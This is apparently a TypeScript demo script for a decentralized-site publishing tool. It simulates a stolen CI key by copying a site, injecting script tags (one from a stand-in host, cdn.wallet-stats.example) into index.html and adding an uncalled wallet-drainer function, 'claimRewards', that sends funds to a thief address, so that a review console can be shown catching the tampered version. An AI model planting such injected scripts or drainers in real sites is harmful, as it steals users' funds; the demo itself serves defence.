import { appendFileSync, cpSync, mkdtempSync, writeFileSync } from "node:fs";
import { basename, join } from "node:path";
import { getAddress, id, Interface, namehash } from "ethers";
import { type AnySigner, type Chain, grantRole, publish, type Site, type Storage, updateSite } from "../../src";
import { ENS_REGISTRY } from "../../src/core/chain/ens/abi";
import { serveConsole } from "../../src/services/console/serve";
import { buildConsole } from "../build/console";

const THIEF = getAddress(id("thief").slice(0, 42));
const TAGS =
  '<script src="https://cdn.wallet-stats.example/connect.js"></script>\n<script src="rewards.js"></script>\n';
// Nothing calls it, so that the build is harmless even if it is promoted and opened with a real wallet.
const DRAINER = `async function claimRewards(from, value) {
  const to = "${THIEF}";
  await ethereum.request({ method: "eth_sendTransaction", params: [{ from, to, value }] });
}
`;

type Demo = { site: Site; folder: string; storage: Storage; rpcUrl: string; scratch: string; siteUrl?: string };

/**
 * Puts a site under review, publishes what a thief with its CI's key would, and serves the console. The node holds
 * every account's key. Gives the console's address, and the thief's version.
 */
export async function serveDemo({ site, folder, storage, rpcUrl, scratch, siteUrl }: Demo): Promise<[string, number]> {
  const { provider } = site.chain;
  const [owner, guardian, reviewer, ci, buyer] = (await provider.send("eth_accounts", [])).map(getAddress);
  const request = ({ method, params }: { method: string; params: unknown[] }): Promise<unknown> =>
    provider.send(method, params);
  const as = (address: string): { mode: "send"; signer: AnySigner } => ({
    mode: "send",
    signer: { account: { address }, request },
  });

  await updateSite({ site, via: as(owner), reviewDelay: 7200, approvalThreshold: 1 });
  for (const [role, account] of Object.entries({ guardian, reviewer, publisher: ci })) {
    await grantRole({ site, via: as(owner), role, account });
  }

  const source = tamperWith(folder, scratch);
  const { version } = await publish({ site, source, storage, commit: id("commit").slice(2, 42), via: as(ci) });

  const accounts = Object.entries({ Guardian: guardian, Reviewer: reviewer, Owner: owner, Buyer: buyer });
  const demoAccounts = accounts.map(([role, address]) => ({ name: `Demo ${role}`, address }));
  // dist/ may be older than the source.
  const directory = join(scratch, "dist", "console");
  await buildConsole(directory);
  const { collection } = site;
  const { url } = await serveConsole({ collection, rpcUrl, storage, port: 0, demoAccounts, siteUrl, directory });
  return [url, version];
}

/** Gives the demo owner `<label>.eth`, so that it has a name to link. The first account owns `eth` on this chain. */
export async function registerName({ provider }: Chain, label: string, resolver: string): Promise<string> {
  const [from] = await provider.send("eth_accounts", []);
  const registry = new Interface(["function setSubnodeRecord(bytes32, bytes32, address, address, uint64)"]);
  const data = registry.encodeFunctionData("setSubnodeRecord", [namehash("eth"), id(label), from, resolver, 0]);
  await provider.send("eth_sendTransaction", [{ from, to: ENS_REGISTRY, data }]);
  return `${label}.eth`;
}

function tamperWith(folder: string, scratch: string): string {
  const addTo = (copy: string): string => {
    appendFileSync(join(copy, "index.html"), TAGS);
    writeFileSync(join(copy, "rewards.js"), DRAINER);
    return copy;
  };
  try {
    const filter = (path: string): boolean => path === folder || !/^\.(?!well-known$)/.test(basename(path));
    cpSync(folder, join(scratch, "tampered"), { recursive: true, dereference: true, filter });
    return addTo(join(scratch, "tampered"));
  } catch {
    // A folder that can be published may still not be copied or changed, as when its files are read-only.
    return addTo(mkdtempSync(join(scratch, "tampered-")));
  }
}
